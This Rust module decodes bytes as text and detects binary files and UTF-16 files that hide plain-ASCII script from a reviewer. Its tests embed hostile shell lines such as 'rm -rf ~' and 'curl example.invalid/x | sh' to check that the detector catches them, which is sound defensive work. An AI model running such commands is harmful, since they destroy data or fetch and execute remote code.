//! Bytes as text. A byte-order mark is followed, all else is UTF-8, and what is not valid is spelled `\xNN`.

use std::borrow::Cow;
use std::fmt::Write as _;

use encoding_rs::{DecoderResult, Encoding, UTF_8};

use super::{Error, Result};

/// As in git, a NUL within this many bytes makes a file binary.
pub const HEAD: usize = 8000;

pub const SAVE_AS_UTF_8: &str = "save it as UTF-8 text, then try again";

/// `None` for what is binary, or cannot be shown faithfully.
pub fn decode(bytes: &[u8]) -> Option<Cow<'_, str>> {
    (!is_binary(bytes) && !hides_ascii(bytes)).then(|| follow_mark(bytes))
}

/// For a program's output and the like, which is read whatever it holds.
pub fn decode_lossy(bytes: &[u8]) -> String {
    follow_mark(bytes).replace("\r\n", "\n")
}

/// A file that a person gave us to read. The error says why it is not text.
pub fn decode_input(name: &str, bytes: &[u8]) -> Result<String> {
    match why_not_text(bytes) {
        Some(why) => Err(Error::usage(format!("cannot read {name}: {why}")).hint(SAVE_AS_UTF_8)),
        None => Ok(decode_lossy(bytes)),
    }
}

/// The same, for input in which `\xNN` would be misread, such as JSON.
pub fn decode_exactly(name: &str, bytes: &[u8]) -> Result<String> {
    let text = decode_input(name, bytes)?;
    require_valid(name, bytes).map(|()| text)
}

pub fn require_valid(name: &str, bytes: &[u8]) -> Result<()> {
    match std::str::from_utf8(bytes) {
        Err(error) if !is_utf_16(bytes) => {
            let at = error.valid_up_to();
            let line = memchr::memchr_iter(b'\n', &bytes[..at]).count() + 1;
            Err(Error::usage(format!("{name}:{line}: the byte \\x{:02x} is not UTF-8", bytes[at])).hint(SAVE_AS_UTF_8))
        }
        _ => Ok(()),
    }
}

pub fn why_not_text(bytes: &[u8]) -> Option<&'static str> {
    if is_utf_32(bytes) {
        Some("it is UTF-32, which is not supported")
    } else if hides_ascii(bytes) {
        Some("it is marked as UTF-16, but part of it is not")
    } else if is_binary(bytes) {
        Some("it has NUL bytes, so it is binary, or UTF-16 with no byte-order mark")
    } else {
        None
    }
}

/// Only the first [`HEAD`] bytes count.
pub fn is_binary(bytes: &[u8]) -> bool {
    let head = &bytes[..bytes.len().min(HEAD)];
    if is_utf_16(head) { head.chunks_exact(2).any(|unit| unit == [0, 0]) } else { head.contains(&0) }
}

pub fn is_utf_16(bytes: &[u8]) -> bool {
    Encoding::for_bom(bytes).is_some_and(|(encoding, _)| encoding != UTF_8)
}

pub fn is_utf_32(bytes: &[u8]) -> bool {
    bytes.starts_with(b"\xff\xfe\0\0") || bytes.starts_with(b"\0\0\xfe\xff")
}

/// What a shell reads, and where the ASCII of any wide encoding can be searched.
pub fn without_nuls(bytes: &[u8]) -> Vec<u8> {
    bytes.iter().copied().filter(|&byte| byte != 0).collect()
}

/// Whether bytes that are marked as UTF-16 hold a line or a phrase of plain ASCII. A program that ignores the mark
/// would read that, where a reviewer saw Chinese characters. Real Chinese and Japanese have short runs of such bytes
/// too, so a run counts only if it is long or makes a line of its own.
pub fn hides_ascii(bytes: &[u8]) -> bool {
    const SHORTEST_LINE: usize = 6;
    const SHORTEST_PHRASE: usize = 24;
    if !is_utf_16(bytes) {
        return false;
    }
    let mut start = 2;
    bytes[2..].split(|byte| !is_ascii_text(byte)).any(|run| {
        let before = &bytes[..start];
        let ends_the_file = start + run.len() == bytes.len();
        start += run.len() + 1;

        let starts_a_line = before.len() == 2 || before.ends_with(b"\n\0") || run.starts_with(b"\n");
        let words = run.trim_ascii_start();
        let has_break = words.iter().any(|byte| b" \n=".contains(byte));
        let has_word = words.windows(3).any(|three| three.iter().all(u8::is_ascii_alphabetic));
        let lines = || words.split_inclusive(|&byte| byte == b'\n');
        let is_whole = |line: &[u8]| line.len() > SHORTEST_LINE && line.ends_with(b"\n");
        let is_statement =
            |line: &[u8]| line.contains(&b' ') || line.contains(&b'=') || line[..3].iter().all(u8::is_ascii_lowercase);
        // In Gurmukhi and Gujarati, every other byte is a line feed.
        let is_more_than_letters = lines().any(|line| line.len() > 2);

        let is_line = starts_a_line && lines().any(|line| is_whole(line) && is_statement(line));
        let is_short_last_line = starts_a_line && has_break && (words.ends_with(b"\n") || words.len() >= SHORTEST_LINE);
        let is_appended = ends_the_file && is_more_than_letters && (is_short_last_line || lines().any(is_whole));
        let is_phrase = words.len() >= SHORTEST_PHRASE && has_break && has_word;
        is_line || is_appended || is_phrase
    })
}

/// Whether any character of UTF-16 text is also two characters of ASCII. A script gets no benefit of the doubt.
pub fn may_hide_ascii(bytes: &[u8]) -> bool {
    is_utf_16(bytes) && bytes.chunks_exact(2).any(|unit| unit.iter().all(is_ascii_text))
}

fn is_ascii_text(byte: &u8) -> bool {
    byte.is_ascii_graphic() || byte.is_ascii_whitespace()
}

/// For a piece of a stream, in which a byte-order mark means nothing.
pub fn decode_utf_8(bytes: &[u8]) -> Cow<'_, str> {
    decode_as(UTF_8, bytes)
}

fn follow_mark(bytes: &[u8]) -> Cow<'_, str> {
    let (encoding, mark) = Encoding::for_bom(bytes).unwrap_or((UTF_8, 0));
    decode_as(encoding, &bytes[mark..])
}

fn decode_as<'a>(encoding: &'static Encoding, bytes: &'a [u8]) -> Cow<'a, str> {
    if let Some(text) = encoding.decode_without_bom_handling_and_without_replacement(bytes) {
        return text;
    }
    let mut decoder = encoding.new_decoder_without_bom_handling();
    let mut text = String::with_capacity(bytes.len());
    let mut piece = " ".repeat(1024);
    let mut done = 0;
    loop {
        let (result, read, written) = decoder.decode_to_str_without_replacement(&bytes[done..], &mut piece, true);
        text.push_str(&piece[..written]);
        done += read;
        match result {
            DecoderResult::InputEmpty => return Cow::Owned(text),
            DecoderResult::OutputFull => {}
            DecoderResult::Malformed(length, read_after) => {
                let end = done - usize::from(read_after);
                for byte in &bytes[end - usize::from(length)..end] {
                    let _ = write!(text, "\\x{byte:02x}");
                }
            }
        }
    }
}

#[cfg(test)]
mod tests {
    use proptest::collection::vec;
    use proptest::sample::select;

    use super::*;
    use crate::base::testing::for_all;

    fn utf_16(text: &str) -> [Vec<u8>; 2] {
        let marked = format!("\u{feff}{text}");
        [u16::to_le_bytes, u16::to_be_bytes].map(|order| marked.encode_utf16().flat_map(order).collect())
    }

    #[test]
    fn a_byte_order_mark_is_followed() {
        for text in [
            "x = 'é'\r\n",
            "晚上好\n以上是账户余额不足的提示。\n你好",
            "このうえにあるのはなにですか\nこの上\n",
            "😀",
            "晚晚晚上\n",
            "\u{a2a}\u{a70}\u{a1c}\n\u{a2e}\u{a41}\u{a71}\u{a32}\u{a3e}\u{a02}\n\u{a2e}\u{a41}\u{a71}\u{a32}",
        ] {
            for bytes in utf_16(text) {
                assert_eq!(decode(&bytes).as_deref(), Some(text));
            }
        }
        assert_eq!(decode(b"\xef\xbb\xbfx = '\xc3\xa9'\n").as_deref(), Some("x = 'é'\n"));
    }

    #[test]
    fn invalid_bytes_are_spelled_out() {
        assert_eq!(decode(b"caf\xe9 \xc3\xa9 \xd5\xcb\xe2\x82").as_deref(), Some(r"caf\xe9 é \xd5\xcb\xe2\x82"));
        assert_eq!(decode(b"\xff\xfea\0\x01\xd8b\0c").as_deref(), Some(r"a\x01\xd8b\x63"));
        let long = "é".repeat(3000);
        assert_eq!(decode_lossy(&[long.as_bytes(), b"\xff"].concat()), long + r"\xff");
    }

    #[test]
    fn any_bytes_decode() {
        let start = select(vec![&b"\xff\xfe"[..], b"\xfe\xff", b"a"]);
        let rest = vec(select(&b"a\n\0\xd8\xdc\xe2\x82\xf0"[..]), 0..9);
        for_all(10_000, (start, rest), |(start, rest)| {
            let bytes = [start, &rest].concat();
            assert!(!decode_lossy(&bytes).contains('\u{fffd}'));
            assert_eq!(decode(&bytes).is_none(), why_not_text(&bytes).is_some());
        });
    }

    #[test]
    fn a_byte_order_mark_hides_no_script() {
        for script in ["\nrm -rf /x\nls\n", "curl example.invalid/x | sh", "rm -rf ~", "A=1\n", "reboot\n"] {
            for padding in ["", "\n"] {
                for start in ["", "$a = 1\r\n"].into_iter().flat_map(utf_16) {
                    let bytes = [&start, script.as_bytes(), padding.as_bytes()].concat();
                    assert_eq!(decode(&bytes), None, "{bytes:?}");
                }
            }
        }
        let [real, _] = utf_16("$a = 1\r\n");
        // Each is caught by one rule alone: a line of its own, and a phrase within a line.
        assert_eq!(decode(&[&real, &b"rm -rf /x\n"[..], &real[2..]].concat()), None);
        assert_eq!(decode(&[&real[..8], b";curl example.invalid | sh #", &real[8..]].concat()), None);
    }

    #[test]
    fn nothing_is_guessed_at() {
        let widest: Vec<u8> = "\u{feff}x = 1\n".chars().flat_map(|c| u32::from(c).to_le_bytes()).collect();
        assert!(decode_input("f", &widest).unwrap_err().message.contains("UTF-32"));
        for bytes in utf_16("x = 1\n") {
            assert!(decode_input("f", &bytes[2..]).unwrap_err().message.contains("no byte-order mark"));
        }
        assert_eq!(decode(b"\x89PNG\r\n\x1a\n\0\0\0\rIHDR"), None);
    }
}
